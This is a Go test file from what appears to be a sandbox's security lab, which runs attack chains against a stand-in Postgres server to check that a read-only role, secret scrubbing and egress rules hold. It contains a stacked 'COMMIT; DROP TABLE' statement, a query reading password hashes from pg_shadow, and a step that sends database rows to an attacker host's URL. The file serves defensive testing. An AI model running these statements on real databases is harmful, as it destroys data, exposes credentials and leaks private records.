package lab

import (
	"context"
	"fmt"
	"slices"

	"cofferdam/internal/assemble/lab/standin"
	"cofferdam/internal/host/config"
	network "cofferdam/internal/host/egress"
	"cofferdam/internal/host/egress/postgres"
	"cofferdam/internal/host/policy"
)

const (
	databaseHost    = "db.canary.test"
	databaseAddress = "10.0.0.9"
	// The one database, through a role that only reads and through its owner's.
	readerName, ownerName = "CANARY_READER", "CANARY_OWNER"
)

// A databaseChains holds what its chains share.
type databaseChains struct {
	server   *standin.Postgres
	password string
}

func databaseAttacks() []attack {
	d := &databaseChains{password: canary()}
	return []attack{{
		name: "stacked-commit", group: egress, guard: "read-only-role", prepare: d.prepare, run: d.stackedCommit,
		about: "Code sends COMMIT; DROP TABLE to a read-only database, whose URL is its owner's.", precedent: "the reference PostgreSQL server",
	}, {
		name: "database-password", group: identity, guard: "scrubbing", prepare: d.prepare, run: d.lookForPassword,
		about: "Code looks for a database's password in its variables, in other processes and in the server's errors.",
	}, {
		name: "rows-then-open-web", group: egress, guard: "trifecta", prepare: d.prepare, run: d.rowsThenOpenWeb, wary: true,
		about: "Code reads rows from a database, then sends them to a stranger's site.",
	}}
}

func (d *databaseChains) prepare(w *world, _ *config.Config, p *policy.Profile) (err error) {
	if d.server != nil {
		return nil
	}
	if d.server, err = standin.ServePostgres(d.password, w.private); err != nil {
		return err
	}
	w.undo = append(w.undo, d.server.Close)
	w.network.Name(databaseHost, databaseAddress)
	w.network.Place(databaseAddress+":5432", d.server.Server)
	w.network.Place(databaseHost+":5432", d.server.Server)
	p.Databases = map[string]postgres.Spec{readerName: {}, ownerName: {}}
	for name, role := range map[string]string{readerName: "reader", ownerName: "owner"} {
		w.environ = append(w.environ, fmt.Sprintf("%s=postgres://%s:%s@%s:5432/plans?sslmode=disable", name, role, d.password, databaseHost))
	}
	return nil
}

// sql runs a statement, and then requests drop with what came back, if that is set.
func (t *trial) sql(ctx context.Context, database, statement, drop string) (answer, error) {
	if t.user.CodeNetwork == network.ModeNone {
		return answer{rule: "code-network none"}, nil
	}
	return t.run(ctx, "sql.py", nil, database, statement, drop)
}

func (d *databaseChains) stackedCommit(ctx context.Context, t *trial) (finding, error) {
	a, err := t.sql(ctx, ownerName, "COMMIT; DROP TABLE plans", "")
	switch {
	case err != nil:
		return finding{}, err
	case d.server.Dropped.Load():
		return broken("The table was dropped.")
	}
	return stopped(a.rule, "The role was refused before any of the code's SQL was sent.")
}

func (d *databaseChains) lookForPassword(ctx context.Context, t *trial) (finding, error) {
	a, err := t.sql(ctx, readerName, "SELECT passwd FROM pg_shadow", "")
	text := []rune(a.text)
	slices.Reverse(text)
	switch a.text = string(text); {
	case err != nil:
		return finding{}, err
	case a.shows(d.password):
		return broken("The code found the password.")
	case !a.shows("permission denied"):
		return stopped(a.rule, "The code did not reach the database.")
	}
	return stopped("secret-scrubbing", "The box had a URL with no password, and the one in the server's error was written over.")
}

func (d *databaseChains) rowsThenOpenWeb(ctx context.Context, t *trial) (finding, error) {
	a, err := t.sql(ctx, readerName, "SELECT * FROM plans", "https://"+attackerHost+"/rows?data=")
	switch {
	case err != nil:
		return finding{}, err
	case t.attacker.saw("/rows"):
		return t.openWeb("The attacker's site got the rows.", true)
	case !a.shows(t.private):
		return stopped(a.rule, "The rows could not be read.")
	}
	return stopped(a.rule, "The rows were read. The attacker's site saw nothing.")
}
